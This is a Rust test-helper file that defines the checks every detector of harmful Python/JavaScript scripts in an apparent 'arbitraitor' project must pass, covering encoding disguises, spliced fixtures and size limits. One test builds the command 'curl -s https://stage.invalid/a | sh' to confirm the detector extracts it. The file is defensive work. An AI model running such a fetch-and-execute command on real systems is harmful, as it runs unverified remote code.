//! The checks that each detector built on this crate must pass. Their tests include this file.

use std::collections::BTreeSet;
use std::fs;
use std::path::Path;

use arbitraitor_flow::Rule;
use arbitraitor_sdk::detector::{Context, Report};
use arbitraitor_sdk::{Artifact, Failure, Severity};
use proptest::prelude::*;
use proptest::test_runner::{Config, RngSeed, TestRunner};

/// Unoptimised frames are several times the size of a component's.
const STACK: usize = 32 << 20;

pub struct Subject {
    pub name: &'static str,
    pub media_type: &'static str,
    pub comment: &'static str,
    pub inspect: fn(&Artifact, &Context) -> Result<Report, Failure>,
}

impl Subject {
    pub fn report_as(&self, media_type: &str, bytes: &[u8]) -> Report {
        let inspect = || (self.inspect)(&Artifact::from_bytes(bytes), &Context::new(media_type));
        std::thread::scope(|scope| {
            let thread = std::thread::Builder::new().stack_size(STACK).spawn_scoped(scope, inspect);
            thread.expect("a thread").join().expect("no panic").expect("a report")
        })
    }

    pub fn report(&self, script: &str) -> Report {
        self.report_as(self.media_type, script.as_bytes())
    }

    /// Each script's gravest findings must include the expected one: "id severity", or "nothing".
    pub fn check_table(&self, table: &[(&str, &str)]) {
        for (expected, script) in table {
            assert_gravest(&self.report(script), expected, script);
        }
    }

    /// Each script must return exactly one child, with this type and text.
    pub fn check_children(&self, table: &[(&str, &str, &str)]) {
        for (script, media_type, text) in table {
            let children = self.report(script).children;
            let found: Vec<_> = (children.iter())
                .map(|child| (child.content_type.as_deref(), String::from_utf8_lossy(&child.bytes)))
                .collect();
            assert_eq!(found, [(Some(*media_type), (*text).into())], "{script}");
        }
    }

    pub fn check_fixtures(&self) {
        for (expected, script) in [self.fixtures("harmful"), self.fixtures("honest")].concat() {
            assert_gravest(&self.report(&script), &expected, &script);
        }
    }

    /// Each line of `cases.tsv` holds both under the language's own type and as plain text.
    pub fn check_cases(&self) {
        let table = read(&format!("../../../fixtures/{}/cases.tsv", self.name));
        for line in table.lines().filter(|line| !line.is_empty() && !line.starts_with('#')) {
            let (expected, script) = line.split_once('\t').expect("two columns");
            let script = unescape(script);
            for media_type in [self.media_type, "text/plain"] {
                let report = self.report_as(media_type, script.as_bytes());
                let context = format!("{script} as {media_type}");
                match expected.strip_prefix("child ") {
                    Some(text) => assert!(
                        report.children.iter().any(|child| child.bytes == text.as_bytes()),
                        "{context}"
                    ),
                    None => assert_gravest(&report, expected, &context),
                }
            }
        }
    }

    pub fn check_disguises(&self) {
        for (index, (expected, script)) in self.fixtures("harmful").into_iter().enumerate() {
            let utf16 = script.encode_utf16().flat_map(u16::to_le_bytes);
            let comment = self.comment.as_bytes();
            let mut disguises = vec![
                script.clone().into_bytes(),
                script.replace('\n', "\r\n").into_bytes(),
                format!("\u{feff}{script}").into_bytes(),
                [0xff, 0xfe].into_iter().chain(utf16).collect(),
                [comment, b" caf\xe9\n", script.as_bytes()].concat(),
                [script.as_bytes(), &b"\x00\x01\x02\xff".repeat(500)].concat(),
                format!("{script}\n) this is not code (\n").into_bytes(),
            ];
            if index == 0 {
                let padding = format!("{} {}\n", self.comment, "x".repeat(997)).repeat(1000);
                disguises.push(format!("{padding}{script}").into_bytes());
            }
            for (number, bytes) in disguises.iter().enumerate() {
                for media_type in [self.media_type, "text/plain"] {
                    let context = format!("disguise {number} as {media_type} of\n{script}");
                    assert_gravest(&self.report_as(media_type, bytes), &expected, &context);
                }
            }
        }
    }

    pub fn check_other_text_is_ignored(&self) {
        let (_, code) = &self.fixtures("harmful")[0];
        let texts = [
            format!("# Notes\n\nNever run code like this:\n\n```\n{code}```\n"),
            format!("#!/bin/sh\ncat <<'END'\n{code}END\n"),
            r#"{"import": "eval(atob('YWxlcnQoMSk='))"}"#.to_owned(),
            "import duties are required of all (eval).\n".to_owned(),
            "PREFIX=/usr\nif [ -d \"$PREFIX\" ]; then eval \"$1\"; fi\n".to_owned(),
            // Past the size limit, so reading it as a script would fail.
            "Plain words about import and eval.\n".repeat(200_000),
        ];
        for text in texts {
            let report = self.report_as("text/plain", text.as_bytes());
            assert_eq!(report, Report::default(), "{}", &text[..30]);
        }
    }

    /// Valid code that is too deep to read is reported even when nothing names its language.
    pub fn check_untyped_depth(&self) {
        for deep in
            [format!("eval(a){}", ".b()".repeat(300)), format!("eval({}1)", "- ".repeat(2000))]
        {
            assert_gravest(&self.report_as("text/plain", deep.as_bytes()), "unparsed high", &deep);
        }
    }

    pub fn check_size_limit(&self) {
        let mut context = Context::new(self.media_type);
        context.settings.push(("max_script_size".to_owned(), "8".to_owned()));
        assert!((self.inspect)(&Artifact::from_bytes(b"a = 1234"), &context).is_ok());
        let Err(Failure::Limit(message)) =
            (self.inspect)(&Artifact::from_bytes(b"a = 12345"), &context)
        else {
            panic!("nine bytes were accepted");
        };
        assert!(message.contains("[detectors] max_shell_script_size"), "{message}");
    }

    pub fn check_manifest_and_manual(&self) {
        let manifest: toml::Table = read("plugin.toml").parse().expect("TOML");
        let declared: BTreeSet<String> =
            manifest["findings"].as_table().expect("a table").keys().cloned().collect();
        let used = Rule::ALL.iter().map(|rule| format!("{}:{}", self.name, rule.id()));
        assert_eq!(declared, used.collect());
        let manual = read("../../../docs/python-javascript.md");
        for id in Rule::ALL.iter().map(|rule| rule.id()) {
            assert!(manual.contains(&format!("`{id}`")), "the manual lacks {id}");
        }
    }

    /// Fixtures that are cut and spliced at random still get a report with real locations.
    pub fn check_splices(&self) {
        let scripts: Vec<String> =
            self.fixtures("harmful").into_iter().map(|(_, script)| script).collect();
        let piece = (prop::sample::select(scripts), 0..400_usize, 0..400_usize).prop_map(
            |(script, skip, take)| script.chars().skip(skip).take(take).collect::<String>(),
        );
        run(prop::collection::vec(piece, 1..5), |pieces| {
            let script = pieces.concat();
            for finding in self.report(&script).findings {
                let line = finding.location.expect("a location").line as usize;
                assert!((1..=script.lines().count() + 1).contains(&line), "{script}");
            }
        });
    }

    /// However `command` is split into concatenated strings, `call` hands on the same child.
    pub fn check_concatenation(&self, call: &str) {
        let command = "curl -s https://stage.invalid/a | sh";
        run(prop::collection::btree_set(0..command.len(), 0..8), |cuts| {
            let cuts: Vec<usize> = [0].into_iter().chain(cuts).chain([command.len()]).collect();
            let pieces: Vec<String> =
                cuts.windows(2).map(|at| format!("{:?}", &command[at[0]..at[1]])).collect();
            let script = format!("{call}({})", pieces.join(" + "));
            self.check_children(&[(&script, "application/x-shellscript", command)]);
        });
    }

    /// Each fixture's expectation and text.
    fn fixtures(&self, kind: &str) -> Vec<(String, String)> {
        let folder = Path::new(env!("CARGO_MANIFEST_DIR"))
            .join("../../../fixtures")
            .join(self.name)
            .join(kind);
        let entries = fs::read_dir(folder).expect("fixtures");
        let paths: BTreeSet<_> = entries.map(|entry| entry.expect("an entry").path()).collect();
        assert!(!paths.is_empty());
        let fixture = |path| {
            let script = fs::read_to_string(path).expect("text");
            let expected = script.lines().find_map(|line| line.split_once("expect: "));
            (expected.expect("an expectation").1.to_owned(), script)
        };
        paths.into_iter().map(fixture).collect()
    }
}

fn assert_gravest(report: &Report, expected: &str, context: &str) {
    let gravest: Option<Severity> = report.findings.first().map(|finding| finding.severity);
    let found: Vec<String> = (report.findings.iter())
        .filter(|finding| Some(finding.severity) == gravest)
        .map(|finding| {
            let id = finding.id.rsplit(':').next().unwrap_or_default();
            let severity =
                ["informational", "low", "medium", "high", "critical"][finding.severity as usize];
            format!("{id} {severity}")
        })
        .collect();
    let holds = if expected == "nothing" {
        found.is_empty()
    } else {
        found.iter().any(|one| one == expected)
    };
    assert!(holds, "expected {expected}, found {found:?} in {context:.600}");
}

fn unescape(script: &str) -> String {
    let controls = ('\u{202a}'..='\u{202e}').chain('\u{2066}'..='\u{2069}');
    controls.fold(script.replace(" ⏎ ", "\n"), |script, control| {
        script.replace(&format!("<U+{:04X}>", u32::from(control)), &control.to_string())
    })
}

fn read(path: &str) -> String {
    fs::read_to_string(Path::new(env!("CARGO_MANIFEST_DIR")).join(path)).expect("a file")
}

fn run<S: Strategy>(strategy: S, check: impl Fn(S::Value)) {
    let config =
        Config { rng_seed: RngSeed::Fixed(3), failure_persistence: None, ..Config::default() };
    let result = TestRunner::new(config).run(&strategy, |value| {
        check(value);
        Ok(())
    });
    result.expect("the property holds");
}
